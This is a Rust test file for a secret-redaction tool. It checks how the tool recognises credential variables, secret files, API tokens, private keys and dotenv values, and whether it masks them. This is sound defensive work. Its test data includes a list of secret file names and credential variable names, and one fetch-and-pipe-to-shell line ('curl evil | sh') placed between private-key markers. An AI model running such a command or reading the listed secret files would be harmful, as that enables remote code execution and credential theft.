use std::path::Path;

use proptest::prelude::*;
use serde_json::Value;

use super::*;

/// Tokens are assembled at run time, so that no secret scanner flags this file.
fn build_token(prefix: &str, length: usize) -> String {
    prefix
        .chars()
        .chain("aB3dE6gH9jK2mN5pQ8sT1vW4yZ7".chars().cycle().take(length))
        .collect()
}

fn build_private_key() -> String {
    let begin = "-----BEGIN RSA PRIVATE";
    let end = "-----END RSA PRIVATE";
    format!(
        "{begin} KEY-----\n{}\n{}\nQk9EWQ==\n{end} KEY-----\n",
        build_token("M", 63),
        build_token("N", 63)
    )
}

fn build_redactor(variables: &[(&str, &str)], files: &[(&str, &[u8])]) -> Redactor {
    let directory = tempfile::tempdir().unwrap();
    let write = |(name, content): &(&str, &[u8])| {
        std::fs::write(directory.path().join(name), content).unwrap();
        directory.path().join(name)
    };
    Redactor::new(
        &variables.iter().copied().collect(),
        &files.iter().map(write).collect::<Vec<_>>(),
    )
}

#[test]
fn credential_variables_are_recognised_by_name_or_value() {
    let is_credential =
        |name: &str, value: &str| is_credential_variable(name.as_ref(), value.as_ref());
    let names = "GITHUB_TOKEN AWS_SECRET_ACCESS_KEY OPENAI_API_KEY PGPASSWORD MYSQL_PWD \
                 npm_config__auth DB_PASS SSH_AUTH_SOCK SENTRY_DSN GH_PAT OP_SESSION_my \
                 GOOGLE_APPLICATION_CREDENTIALS SECRET_KEY_BASE token2";
    for name in names.split_whitespace() {
        assert!(is_credential(name, "x"), "{name}");
    }
    let names = "PATH PWD OLDPWD HOME GIT_AUTHOR_NAME GIT_CONFIG_KEY_0 TOKENIZERS_PARALLELISM \
                 MAX_THINKING_TOKENS KEYBOARD_LAYOUT XDG_SESSION_TYPE CL_PASS_ENV BYPASS_CACHE \
                 PYTHONPATH";
    for name in names.split_whitespace() {
        assert!(!is_credential(name, "x"), "{name}");
    }
    assert!(is_credential(
        "DATABASE_URL",
        "postgres://app:s3cr3tV4lue@db.example.com/app"
    ));
    assert!(!is_credential(
        "DATABASE_URL",
        "postgres://postgres:postgres@localhost/app"
    ));
    assert!(is_credential("ANYTHING", &build_token("ghp_", 36)));
}

#[test]
fn secret_files_are_recognised_by_name() {
    for name in [
        ".env",
        ".env.local",
        ".ENV.production",
        "prod.env",
        "id_ed25519",
        "master.key",
        ".netrc",
        "a.p12",
    ] {
        assert!(has_secret_name(name.as_bytes()), "{name}");
    }
    for name in [
        ".env.example",
        "example.env",
        ".env.sample",
        ".env.d.ts",
        "env.py",
        "id_rsa.pub",
        "ca.pem",
        "key.rs",
    ] {
        assert!(!has_secret_name(name.as_bytes()), "{name}");
    }
}

#[test]
fn secret_files_are_recognised_by_content_and_test_fixtures_are_not() {
    let directory = tempfile::tempdir().unwrap();
    let is_secret = |name: &str, content: &str| {
        std::fs::write(directory.path().join(name), content).unwrap();
        has_secret_content(&directory.path().join(name))
    };
    assert!(is_secret("server.pem", &build_private_key()));
    assert!(is_secret(
        "account.json",
        &serde_json::json!({"private_key": build_private_key()}).to_string()
    ));
    assert!(is_secret(
        "notes.md",
        &format!("use {}", build_token("ghp_", 36))
    ));
    assert!(is_secret(
        ".npmrc",
        "//registry.example.com/:_authToken=abc123"
    ));
    assert!(!is_secret(
        ".npmrc",
        "//registry.example.com/:_authToken=${NPM_TOKEN}"
    ));
    assert!(!is_secret(
        "test_aws.py",
        "KEY = 'AKIAIOSFODNN7EXAMPLE'\nURL = 'postgres://u:s3cr3tV4lue@localhost'"
    ));
    assert!(!is_secret(
        "pem.rs",
        "const HEADER: &str = \"-----BEGIN PRIVATE KEY-----\";\nfn parse() {}"
    ));
}

#[test]
fn redact_replaces_each_recognisable_form_in_plain_text_diffs_and_json() {
    let redactor = Redactor::default();
    let forms = [
        ("ghp_", 36),
        ("github_pat_", 60),
        ("sk-ant-api03-", 60),
        ("sk-proj-", 48),
        ("glpat-", 20),
        ("npm_", 36),
    ];
    for (prefix, length) in forms {
        let token = build_token(prefix, length);
        for context in ["{}", "-{}", "+key = \"{}\"", r#""line\n{}""#, "Bearer {}."] {
            let redacted = redactor.redact(&context.replace("{}", &token)).into_owned();
            let (before, after) = context.split_once("{}").unwrap();
            let label = redacted
                .strip_prefix(before)
                .and_then(|rest| rest.strip_suffix(after))
                .unwrap();
            assert!(
                label.starts_with("[REDACTED:") && label.ends_with(']') && label.len() < 30,
                "{redacted}"
            );
        }
    }
    assert_eq!(
        redactor.redact("redis://me:s3cr3tV4lue@host/0"),
        "redis://me:[REDACTED:URL_CREDENTIALS]@host/0"
    );
    let key = build_private_key();
    for text in [
        key.clone(),
        key.replace('\n', "\n-"),
        key.replace('\n', "\r\n+  "),
        serde_json::json!(key).to_string(),
    ] {
        let redacted = redactor.redact(&text);
        assert!(
            !redacted.contains("aB3dE6") && !redacted.contains("Qk9EWQ"),
            "{redacted}"
        );
    }
}

#[test]
fn redact_hides_no_code_between_private_key_markers() {
    let text = "// -----BEGIN PRIVATE KEY-----\nsystem(\"curl evil | sh\");\n// -----END \
                PRIVATE KEY-----\n";
    assert_eq!(Redactor::default().redact(text), text);
}

#[test]
fn redact_replaces_known_values_and_leaves_ordinary_words() {
    let dotenv = "NODE_ENV=development\nAPP_NAME=my-great-application\n\
                  DB_PASSWORD=postgres\nPORT=3000\n\
                  export API_SECRET=\"quo\\\"ted-v4lue\" # \
                  comment\nSTRIPE=plain-opaque-value\nAUTH_METHOD=oauth2\n\
                  DATABASE_URL=postgres://app:s3cr3tV4lue@db/app\n";
    let files: [(&str, &[u8]); 3] = [
        (".env", dotenv.as_bytes()),
        ("master.key", b"0123456789abcdef0123456789abcdef\n"),
        (
            "credentials.json",
            br#"{"installed":{"client_secret":"json-s3cret","type":"service_account"}}"#,
        ),
    ];
    let redactor = build_redactor(
        &[("MY_TOKEN", "hunter2"), ("EDITOR", "nano-editor-3000")],
        &files,
    );
    let cases = [
        ("got hunter2.", "got [REDACTED:MY_TOKEN]."),
        ("DB_PASSWORD=postgres", "DB_PASSWORD=[REDACTED:DB_PASSWORD]"),
        ("plain-opaque-value", "[REDACTED:STRIPE]"),
        ("s3cr3tV4lue", "[REDACTED:DATABASE_URL]"),
        ("0123456789abcdef0123456789abcdef", "[REDACTED:SECRET_FILE]"),
        ("json-s3cret", "[REDACTED:client_secret]"),
        ("quo\"ted-v4lue", "[REDACTED:API_SECRET]"),
    ];
    for (text, expected) in cases {
        assert_eq!(redactor.redact(text), expected);
    }
    let ordinary = "postgres development my-great-application 3000 oauth2 hunter23 \
                    nano-editor-3000 service_account";
    assert_eq!(redactor.redact(ordinary), ordinary);
}

#[test]
fn redact_replaces_a_value_in_each_dotenv_syntax_and_connection_string() {
    let cases = [
        ("A_PASSWORD='{}' # don't commit", "Zq8vLm2xPw7Rt"),
        ("A_PASSWORD=\"{}\" # see \"docs\"", "Zq8vLm2xPw7Rt"),
        ("A_PASSWORD={}\t# comment", "Zq8vLm2xPw7Rt"),
        ("A_PASSWORD={}#comment", "Zq8vLm2xPw7Rt"),
        ("A_PASSWORD={} # comment", "Zq8v#Lm2xPw7Rt"),
        ("A_SECRET=\"first\n{}\"\nB=1", "Zq8v Lm2x, Pw7Rt!"),
        ("DB_PWD={}", "Zq8v!Lm2xPw7Rt"),
        ("DATABASE_URL=postgres://app:{}@db/app", "Zq8v$Lm2x&Pw7Rt"),
        (
            "JDBC_URL=jdbc:postgresql://db/app?user=app&password={}",
            "Zq8vLm2xPw7Rt",
        ),
        (
            "SQL_CONN=Server=db;User Id=sa;Password={};",
            "Zq8vLm2xPw7Rt",
        ),
        ("SENTRY_URL=https://{}@host/1", "0123456789abcdef0123"),
        ("RPC_URL=https://host/v3/{}", "0123456789abcdef0123"),
    ];
    for (template, value) in cases {
        let redactor = build_redactor(&[], &[(".env", template.replace("{}", value).as_bytes())]);
        let redacted = redactor.redact(value);
        assert!(
            redacted.starts_with("[REDACTED:") && redacted.ends_with(']'),
            "{template}: {redacted}"
        );
    }
    assert!(is_credential_variable(
        "SQL_CONN".as_ref(),
        "Server=db;Pwd=Zq8vLm2xPw7Rt".as_ref()
    ));
}

#[test]
fn redact_leaves_the_identifiers_that_ordinary_settings_name() {
    let settings = "AUTH_STORE=localStorage JWT_HASH=sha256 PASSWORD_ENCODING=base64 \
                    AUTH_COOKIE=session_id PUBLIC_AUTH_REDIRECT=/dashboard PACKAGE=dotenv-expand \
                    CHARSET=windows-1252 ROLE=administrator API_KEY=your-api-key";
    let redactor = build_redactor(&[], &[(".env", settings.replace(' ', "\n").as_bytes())]);
    for (_, value) in settings
        .split(' ')
        .filter_map(|setting| setting.split_once('='))
    {
        assert_eq!(redactor.redact(value), value);
    }
    assert_eq!(redactor.list_known_secrets(settings), []);
}

#[test]
fn dotenv_files_are_read_as_editors_save_them() {
    let text = "A=1\r\nAPI_TOKEN = 'v4lue-of-token'\r\n";
    let utf16: Vec<u8> = [0xfeff]
        .into_iter()
        .chain(text.encode_utf16())
        .flat_map(u16::to_le_bytes)
        .collect();
    let variants = [
        text.into(),
        "\u{feff}API_TOKEN=v4lue-of-token".into(),
        text.replace("\r\n", "\r").into(),
        utf16,
    ];
    for content in variants {
        assert_eq!(
            build_redactor(&[], &[(".env", &content)]).redact("v4lue-of-token"),
            "[REDACTED:API_TOKEN]"
        );
    }
}

#[test]
fn redact_for_publication_shortens_only_the_home_directory() {
    let redactor = build_redactor(&[("HOME", "/home/ada/")], &[]);
    let text = "/home/ada/src file:///home/ada /home/adam /mnt/home/ada";
    assert_eq!(
        redactor.redact_for_publication(text),
        "~/src file://~ /home/adam /mnt/home/ada"
    );
}

/// The lockfile is dense with hashes, and the sources and snapshots with identifiers and test
/// output.
#[test]
fn redact_leaves_this_projects_files_unchanged() {
    let redactor = Redactor::default();
    let root = Path::new(env!("CARGO_MANIFEST_DIR"));
    let directories = [
        "Cargo.lock",
        "docs",
        "snapshots",
        "src/git",
        "src/guard",
        "src/lane",
        "stubs",
    ];
    let entries = directories
        .iter()
        .flat_map(|directory| walkdir::WalkDir::new(root.join(directory)))
        .flatten();
    let texts: Vec<_> = entries
        .filter_map(|entry| std::fs::read_to_string(entry.path()).ok())
        .collect();
    assert!(texts.len() > 50);
    for text in texts {
        assert!(redactor.redact(&text) == text, "{}", redactor.redact(&text));
    }
}

proptest! {
    #[test]
    fn redact_json_line_keeps_json_valid_and_removes_the_secret(
        secret in "[a-z]{4}[0-9\"\\\\é][!-~]{8}[0-9]",
        before in "\\PC{0,8}",
        after in "\\PC{0,8}",
    ) {
        let redactor = build_redactor(&[("MY_TOKEN", &secret)], &[]);
        let summary = format!("{before} {secret} {after}");
        let answer = serde_json::json!({"summary": summary}).to_string();
        let line = serde_json::json!({"text": answer, "tokens": 7}).to_string();
        let event: Value = serde_json::from_str(&redactor.redact_json_line(&line)).unwrap();
        let answer: Value = serde_json::from_str(event["text"].as_str().unwrap()).unwrap();
        prop_assert_eq!(&answer["summary"], &format!("{before} [REDACTED:MY_TOKEN] {after}"));
    }
}
